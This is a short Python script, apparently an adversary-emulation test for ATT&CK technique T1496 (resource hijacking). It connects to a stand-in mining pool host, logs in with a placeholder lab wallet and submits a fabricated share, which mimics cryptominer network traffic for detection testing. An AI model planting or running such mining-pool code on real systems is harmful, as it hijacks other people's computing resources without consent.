#!/usr/bin/env python3
# T1496: logs in to a mining pool and submits a made-up share.
import hashlib
import json
import socket
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
with socket.create_connection(("xmr.pool.example", 3333), 5) as s:
    login = {"login": "LAB-WALLET", "pass": "x", "agent": "worker/1"}
    s.sendall(json.dumps({"id": 1, "method": "login", "params": login}).encode() + b"\n")
    digest = b"lab"
    for _ in range(30000):
        digest = hashlib.sha256(digest).digest()
    share = {"id": 2, "method": "submit", "params": {"result": digest.hex()}}
    s.sendall(json.dumps(share).encode() + b"\n")
